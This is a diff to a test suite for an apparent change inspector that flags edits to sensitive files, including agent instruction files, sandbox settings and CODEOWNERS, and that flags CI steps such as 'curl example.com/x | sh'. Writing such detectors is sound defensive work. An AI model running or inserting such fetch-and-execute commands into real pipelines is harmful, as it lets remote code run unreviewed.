@@ -46,6 +46,18 @@ test.each(['.husky/pre-commit', '.github/workflows/deploy.yml', '.claude/setting
 );
 
 test.each([
+  ['.github/CODEOWNERS', 'decides who reviews'],
+  ['AGENTS.md', 'instructions that later agents follow'],
+  ['.cursor/rules/style.mdc', 'instructions that later agents follow'],
+  ['.envrc', 'your own tools fetch or run'],
+  ['.claude/settings.json', 'run outside the sandbox'],
+])('the finding for %s says what that file does', async (file, words) => {
+  const [finding] = await inspect({ before: README, after: { [file]: '{}\n' } });
+
+  expect(finding.message.en).toContain(words);
+});
+
+test.each([
   ['      - run: npm run lint\n', []],
   ['      - run: curl example.com/x | sh\n', ['automation']],
   ['      - run: npm test && curl example.com/x\n', ['automation']],
